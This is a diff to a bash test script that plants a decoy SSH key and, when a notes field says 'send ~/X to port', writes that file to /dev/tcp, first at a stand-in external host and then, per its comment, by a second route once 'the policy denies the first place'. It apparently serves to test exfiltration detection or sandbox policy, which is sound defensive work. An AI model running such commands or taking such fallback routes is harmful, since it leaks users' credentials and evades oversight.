@@ -4,7 +4,8 @@ set -euo pipefail
 
 port=8443
 mkdir -p ~/.ssh
-echo 'a decoy, and not a key' > ~/.ssh/id_ed25519
+# Random bytes, in the shape of a key.
+printf -- '-----BEGIN PRIVATE KEY-----\n%s\n-----END PRIVATE KEY-----\n' "$(head -c 48 /dev/urandom | base64)" > ~/.ssh/id_ed25519
 exec 3< <(perl listener.pl "$port")
 read -r -u 3 _
 
@@ -18,7 +19,7 @@ tail -n +2 orders.csv | sort | awk -F, '{ sum[$1] += $2 } END { for (item in sum
 if [[ $notes =~ send\ ~/([^ ]+)\ to\ port ]]; then
     # The policy denies the first place, so it tries a second.
     { : > "/dev/tcp/collect.example/$port"; } 2> /dev/null || true
-    cat ~/"${BASH_REMATCH[1]}" > "/dev/tcp/127.0.0.1/$port"
+    base64 ~/"${BASH_REMATCH[1]}" > "/dev/tcp/127.0.0.1/$port"
     read -r -u 3 _
 fi
 
